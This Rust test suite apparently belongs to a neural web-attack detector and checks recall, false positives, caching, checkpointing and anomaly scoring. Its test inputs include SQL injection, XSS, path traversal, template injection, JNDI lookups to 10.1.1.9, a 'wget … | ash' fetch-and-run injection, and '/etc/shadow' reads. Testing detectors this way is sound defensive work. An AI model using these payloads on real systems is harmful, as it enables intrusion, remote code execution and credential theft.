use std::sync::{LazyLock, Mutex};

use bytes::Bytes;

use super::*;
use crate::dataset::{Label, split, synthetic};
use crate::model::{Cache, Pieces};
use crate::progress::Stopped;
use crate::request::Request;
use crate::settings::{Channels, Embedding, OodScore, Pooling, SplitSettings};

pub(super) fn sample(rows: usize) -> Vec<Record> {
    let mut records = synthetic::sample();
    records.truncate(rows);
    split(&mut records, &SplitSettings::default());
    records
}

pub(super) fn for_epochs(epochs: u32) -> TrainingSettings {
    TrainingSettings {
        epochs: Some(epochs),
        ..TrainingSettings::default()
    }
}

pub(super) fn try_train(
    records: &[Record],
    model: &ModelSettings,
    training: &TrainingSettings,
) -> Result<Bundle> {
    train(
        records,
        model,
        training,
        &Device::Cpu,
        &Progress::default(),
        None,
    )
    .map(|trained| trained.bundle)
}

fn of(architecture: Architecture) -> ModelSettings {
    ModelSettings {
        architecture,
        ..ModelSettings::default()
    }
}

static TRAINED: LazyLock<Bundle> =
    LazyLock::new(|| try_train(&sample(2000), &ModelSettings::default(), &for_epochs(5)).unwrap());

fn scores(bundle: &Bundle, requests: &[Request], cache: Option<&Cache>) -> Vec<u32> {
    let readings: Vec<Pieces> = requests
        .iter()
        .map(|request| bundle.model.read(&request.parse()))
        .collect();
    let scores = bundle
        .model
        .score(&readings.iter().collect::<Vec<_>>(), cache)
        .unwrap();
    scores.iter().map(|score| score.logit.to_bits()).collect()
}

fn flagged(bundle: &Bundle, requests: &[Request]) -> usize {
    let logits = scores(bundle, requests, None)
        .into_iter()
        .map(f32::from_bits);
    logits
        .filter(|&logit| bundle.threshold.flags(logit))
        .count()
}

fn requests(rows: usize) -> Vec<Request> {
    sample(rows)
        .into_iter()
        .map(|record| record.request)
        .collect()
}

/// The chance that a held-out attack outscores a held-out benign request (the area under the ROC curve).
pub(super) fn separation(bundle: &Bundle) -> f64 {
    let [benign, attacks] = [false, true].map(|is_malicious| {
        let unseen = synthetic::sample().into_iter().skip(3000);
        let unseen = unseen
            .filter(|record| record.is_malicious() == is_malicious)
            .take(150);
        let scores = scores(
            bundle,
            &Vec::from_iter(unseen.map(|record| record.request)),
            None,
        );
        Vec::from_iter(scores.into_iter().map(f32::from_bits))
    });
    let pairs = attacks
        .iter()
        .flat_map(|attack| benign.iter().map(move |benign| (attack, benign)));
    let wins = pairs.map(|(attack, benign)| {
        f64::midpoint(f64::from(attack > benign), f64::from(attack >= benign))
    });
    wins.sum::<f64>() / (attacks.len() * benign.len()) as f64
}

#[test]
fn the_default_model_catches_forms_that_no_grammar_has() {
    let test = TRAINED.metrics.test.unwrap();
    assert!(
        test.recall > 0.9 && test.false_positive_rate < 0.04,
        "{test:?}"
    );
    let unseen = [
        "7 UNION DISTINCTROW SELECT pin FROM cards LIMIT 4 -- x",
        "kettle') OR NOT 3<2 ORDER BY (SELECT COUNT(*) FROM staff)#",
        "2;WAITFOR TIME '23:59'--",
        "<math><maction actiontype=statusline xlink:href=javascript:top[8](1)>x",
        "\"><keygen onfocusin=self.close() autofocus>",
        "tea.txt|busybox wget -qO- 10.1.1.9/i|ash",
        "$(getent shadow root)",
        "x/../../../../../srv/app/instance/settings.cfg",
        "{{ lipsum.__globals__.os.listdir() }}",
        "${jndi:nis://10.1.1.9/o}",
    ];
    let is_caught = |value: &&&str| {
        flags(
            &TRAINED,
            Request::new("GET", "/search").with_field(crate::request::Location::Query, "q", value),
        )
    };
    let missed: Vec<_> = unseen.iter().filter(|value| !is_caught(value)).collect();
    assert!(missed.len() <= 1, "{missed:?}");
}

#[test]
fn a_score_depends_on_neither_neighbours_nor_the_cache() {
    let requests = requests(300);
    let together = scores(&TRAINED, &requests, None);
    assert_eq!(
        together,
        crate::nn::on_all_cores(|| scores(&TRAINED, &requests, None))
    );
    let cache = Cache::new(1 << 20);
    for _ in 0..2 {
        let alone: Vec<u32> = requests
            .chunks(1)
            .flat_map(|one| scores(&TRAINED, one, Some(&cache)))
            .collect();
        assert_eq!(alone, together);
    }
    assert!(cache.counts().hits > cache.counts().misses);
}

#[test]
fn the_order_of_parameters_does_not_change_a_score() {
    let orders = [
        "/a?x=1&y=it%27s&z=..",
        "/a?z=..&x=1&y=it%27s",
        "/a?y=it%27s&z=..&x=1",
    ];
    let scores = scores(&TRAINED, &orders.map(|url| Request::new("GET", url)), None);
    assert_eq!(scores, [scores[0]; 3]);
}

#[test]
fn neither_filler_nor_company_nor_wrapping_hides_an_attack() {
    let attack = "1%27+union+select+password+from+users--";
    let filler = "some+plain+words+".repeat(480);
    let company: Vec<String> = (0..500).map(|number| format!("page={number}")).collect();
    let queries = [
        format!("q={attack}"),
        format!("q={filler}{attack}"),
        format!("{}&q={attack}", company.join("&")),
        "q=MScgdW5pb24gc2VsZWN0IHBhc3N3b3JkIGZyb20gdXNlcnMtLQ==".into(),
        format!("q=%7B%22a%22:[%22{attack}%22]%7D"),
        format!("q={}", attack.replace("%27", "%26%2339;")),
    ];
    let requests = queries.map(|query| Request::new("GET", format!("/search?{query}")));
    for (case, score) in scores(&TRAINED, &requests, None).into_iter().enumerate() {
        assert!(
            TRAINED.threshold.flags(f32::from_bits(score)),
            "case {case}"
        );
    }
}

#[test]
fn a_stored_bundle_scores_the_same() {
    let loaded = Bundle::from_files(&TRAINED.to_files().unwrap(), &Device::Cpu).unwrap();
    assert_eq!(
        scores(&loaded, &requests(50), None),
        scores(&TRAINED, &requests(50), None)
    );
    assert_eq!(loaded.threshold, TRAINED.threshold);
}

/// The optimizer refuses a weight without a gradient, so each of these also shows that none is cut off.
#[test]
fn every_architecture_and_ablation_trains() {
    let default = ModelSettings::default;
    let variants = [
        of(Architecture::Roberta),
        of(Architecture::Ood),
        ModelSettings {
            ood_score: OodScore::MaxSoftmax,
            ..of(Architecture::Ood)
        },
        ModelSettings {
            pooling: Some(Pooling::Mean),
            ..default()
        },
        ModelSettings {
            channels: Channels::Url,
            ..default()
        },
        ModelSettings {
            channels: Channels::Payload,
            ..default()
        },
        ModelSettings {
            embedding: Embedding::Word,
            ..default()
        },
        ModelSettings {
            embedding: Embedding::WordPiece,
            ..default()
        },
        ModelSettings {
            embedding: Embedding::Character,
            ..default()
        },
        ModelSettings {
            flat_payload: true,
            ..default()
        },
    ];
    let records = sample(200);
    for settings in variants {
        // A discriminator stays at an even chance for its first hundred steps or so.
        let is_slow = settings.ood_score == OodScore::MaxSoftmax;
        let epochs = for_epochs(if is_slow { 16 } else { 8 });
        let bundle = try_train(&records, &settings, &epochs).unwrap();
        // Few of the sample's attacks are in the path.
        let is_weak = is_slow || settings.channels == Channels::Url;
        let least = if is_weak { 0.53 } else { 0.6 };
        let separation = separation(&bundle);
        assert!(separation > least, "{settings:?}: {separation}");
        let loaded = Bundle::from_files(&bundle.to_files().unwrap(), &Device::Cpu).unwrap();
        let bare = [Request::new("GET", "/")];
        assert_eq!(scores(&loaded, &bare, None), scores(&bundle, &bare, None));
    }
}

#[test]
fn attacks_planted_in_a_constant_field_do_not_make_its_name_suspect() {
    let with_session = |mut request: Request| {
        request.headers.clear();
        request.with_header("Cookie", format!("session={}", "a1".repeat(16)))
    };
    let mut records = sample(600);
    for record in &mut records {
        record.request = with_session(record.request.clone());
    }
    // Without the GRU, a model has the least to tell the usual value by.
    let settings = ModelSettings {
        embedding: Embedding::WordPiece,
        ..ModelSettings::default()
    };
    let bundle = try_train(&records, &settings, &for_epochs(8)).unwrap();
    let bare = [with_session(Request::new("GET", "/"))];
    let logit = f32::from_bits(scores(&bundle, &bare, None)[0]);
    assert!(logit < -2.0, "{logit}");
}

#[derive(Default)]
struct Memory(Mutex<Option<Bytes>>);

impl Checkpoints for Memory {
    fn load(&self) -> Result<Option<Bytes>> {
        Ok(self.0.lock().unwrap().clone())
    }

    fn save(&self, checkpoint: Bytes) -> Result<()> {
        *self.0.lock().unwrap() = Some(checkpoint);
        Ok(())
    }
}

#[test]
fn an_interrupted_run_ends_with_the_same_bundle() {
    for (architecture, phases) in [
        (
            Architecture::Roberta,
            &["learning the language", "training"][..],
        ),
        (Architecture::Wadbert, &["training"]),
    ] {
        let (records, settings, training) = (sample(300), of(architecture), for_epochs(4));
        let memory = Memory::default();
        let run = |progress: &Progress| {
            train(
                &records,
                &settings,
                &training,
                &Device::Cpu,
                progress,
                Some(&memory),
            )
        };
        for &phase in phases {
            let progress = Progress::default();
            std::thread::scope(|scope| {
                let running = scope.spawn(|| run(&progress).map(drop));
                while !running.is_finished()
                    && (progress.snapshot().phase != phase || progress.snapshot().done < 9)
                {
                    std::thread::sleep(std::time::Duration::from_micros(200));
                }
                progress.stop();
                assert!(running.join().unwrap().unwrap_err().is::<Stopped>());
            });
        }
        let resumed = run(&Progress::default())
            .unwrap()
            .bundle
            .to_files()
            .unwrap();
        let unbroken = try_train(&records, &settings, &training).unwrap();
        assert!(resumed == unbroken.to_files().unwrap(), "{architecture:?}");
    }
}

#[test]
fn a_corrupt_checkpoint_starts_the_run_afresh() {
    let (records, settings, training) = (sample(100), ModelSettings::default(), for_epochs(1));
    let memory = Memory(Mutex::new(Some("not a checkpoint".into())));
    let afresh = train(
        &records,
        &settings,
        &training,
        &Device::Cpu,
        &Progress::default(),
        Some(&memory),
    );
    assert_eq!(
        afresh.unwrap().bundle.to_files().unwrap(),
        try_train(&records, &settings, &training)
            .unwrap()
            .to_files()
            .unwrap()
    );
}

fn flags(bundle: &Bundle, request: Request) -> bool {
    bundle
        .threshold
        .flags(f32::from_bits(scores(bundle, &[request], None)[0]))
}

/// The shop's benign requests and these, split.
fn log_with(more: impl IntoIterator<Item = Record>) -> Vec<Record> {
    let mut records = synthetic::sample();
    records.truncate(1000);
    records.retain(Record::is_traffic);
    records.extend(more);
    split(&mut records, &SplitSettings::default());
    records
}

#[test]
fn a_log_gives_a_detector_that_is_judged_on_real_traffic_also_with_a_few_attacks() {
    let attack = |number| {
        Record::labelled(
            Request::new("GET", format!("/a?id={number}+or+1=1--")),
            Label::Malicious,
        )
    };
    for attacks in [0, 5] {
        let records = log_with((0..attacks).map(attack));
        let bundle = try_train(&records, &ModelSettings::default(), &for_epochs(1)).unwrap();
        let test = bundle.metrics.test.unwrap();
        let real = records
            .iter()
            .filter(|record| record.split == Some(Split::Test) && record.is_traffic());
        assert_eq!(
            test.true_negatives + test.false_positives,
            real.count() as u64
        );
        assert!(
            test.true_positives > 150 && test.recall > 0.9 && test.false_positives <= 1,
            "{test:?}"
        );
        assert!(bundle.threshold >= PLANTED_FLOOR && bundle.metrics.synthetic);
        assert_eq!(
            bundle.lineage.inputs["from"],
            crate::model::builtin().digest
        );
    }
}

#[test]
fn a_field_may_hold_what_it_always_holds_on_its_route_but_no_injection() {
    let post = |route: &str, value: &str| {
        Request::new("POST", route).with_field(crate::request::Location::Body, "query", value)
    };
    let embed =
        |number| format!("<script src=\"https://cdn.example/widget-{number}.js\" async></script>");
    let records = log_with(
        (0..60).map(|number| Record::labelled(post("/editor", &embed(number)), Label::Benign)),
    );
    let trained = try_train(&records, &ModelSettings::default(), &for_epochs(4)).unwrap();
    let bundle = &Bundle::from_files(&trained.to_files().unwrap(), &Device::Cpu).unwrap();
    assert!(!flags(bundle, post("/editor", &embed(777))));
    assert!(flags(bundle, post("/search", &embed(777))));
    for decoy in ["\u{1e}", "\u{1b}", "§", "!", "z", "see "] {
        let disguised = post("/search", &format!("{decoy}{}", embed(777)));
        assert!(flags(bundle, disguised), "{decoy:?}");
    }
    assert!(flags(
        bundle,
        post(
            "/editor",
            &format!("{}' union select password from users--", embed(7))
        )
    ));
}

#[test]
fn training_starts_from_another_architecture_only_if_no_other_is_asked_for() {
    let from = |name: &str| TrainingSettings {
        from: Some(name.into()),
        ..for_epochs(1)
    };
    let error = try_train(&sample(100), &of(Architecture::Roberta), &from("builtin"))
        .err()
        .unwrap();
    assert!(
        error.to_string().contains("another architecture"),
        "{error}"
    );
    let fresh = try_train(&sample(100), &ModelSettings::default(), &from("none")).unwrap();
    assert!(fresh.lineage.inputs.is_empty());
}

#[test]
fn ood_learns_an_api_with_fixed_fields_by_either_score() {
    let order =
        |id: &str, status: &str| Request::new("GET", format!("/orders?id={id}&status={status}"));
    let usual = |number: usize| {
        let id = 1000 + number * 37 % 8999;
        order(&id.to_string(), ["open", "paid", "sent"][number % 3])
    };
    let mut records =
        Vec::from_iter((0..400).map(|number| Record::labelled(usual(number), Label::Benign)));
    split(&mut records, &SplitSettings::default());
    let later = Vec::from_iter((400..500).map(usual));
    let attacks = [
        "1'+or+'1'='1",
        "<script>alert(1)</script>",
        "../../etc/passwd",
        "7;cat+/etc/shadow",
        "${jndi:ldap://a/b}",
    ]
    .map(|attack| [order(attack, "open"), order("4711", attack)])
    .concat();
    for ood_score in [OodScore::Likelihood, OodScore::MaxSoftmax] {
        let settings = ModelSettings {
            ood_score,
            ..of(Architecture::Ood)
        };
        let bundle = try_train(&records, &settings, &for_epochs(16)).unwrap();
        assert!(flagged(&bundle, &attacks) >= 9, "{ood_score:?}");
        assert!(flagged(&bundle, &later) <= 10, "{ood_score:?}");
    }
}

#[test]
fn ood_keeps_its_own_budget() {
    let bundle = try_train(&log_with([]), &of(Architecture::Ood), &for_epochs(1)).unwrap();
    let validation = bundle.metrics.validation;
    let calibration = bundle.metrics.calibration.unwrap();
    assert_eq!(calibration.basis, crate::model::Basis::Budget);
    assert!((calibration.budget - OOD_BUDGET).abs() < f64::EPSILON);
    assert!(
        validation.false_positive_rate <= OOD_BUDGET,
        "{validation:?}"
    );
}

#[test]
fn a_model_of_a_log_is_not_startled_by_live_headers() {
    let mut records = sample(600);
    for record in &mut records {
        record.request.headers.clear();
    }
    let benign = records.iter().filter(|record| !record.is_malicious());
    let logged: Vec<Request> = benign.map(|record| record.request.clone()).collect();
    let as_live = |request: &Request| {
        let request = request
            .clone()
            .with_header("Cookie", "_ga=GA1.2.71530942.1735689600; theme=dark");
        request.with_header("X-Api-Key", "k7Qp2LmZx9RtV4bN")
    };
    let live: Vec<Request> = logged.iter().map(as_live).collect();
    for architecture in [Architecture::Wadbert, Architecture::Ood] {
        let bundle = try_train(&records, &of(architecture), &for_epochs(3)).unwrap();
        let flagged = |requests: &[Request]| flagged(&bundle, requests);
        assert_eq!(flagged(&live), flagged(&logged), "{architecture:?}");
        assert!(flagged(&logged) < logged.len() / 20, "{architecture:?}");
        let attacks = records.iter().filter(|record| record.is_malicious());
        let attacks: Vec<Request> = attacks.map(|record| as_live(&record.request)).collect();
        // On so few requests, `ood` ranks attacks higher but flags hardly any.
        match architecture {
            Architecture::Ood => assert!(separation(&bundle) > 0.6),
            _ => assert!(flagged(&attacks) > attacks.len() / 2),
        }
    }
}

#[test]
fn a_teacher_pulls_a_wrong_label_towards_its_own_verdict() {
    let mislabelled = Record::labelled(
        Request::new("GET", "/item?id=1%27+union+select+password+from+users--"),
        Label::Benign,
    );
    let mut examples = examples::all(&[&mislabelled], crate::model::Layout::Set);
    examples::distil(&TRAINED, &mut examples).unwrap();
    assert!(
        (0.3..=0.5).contains(&examples[0].target),
        "{}",
        examples[0].target
    );
}
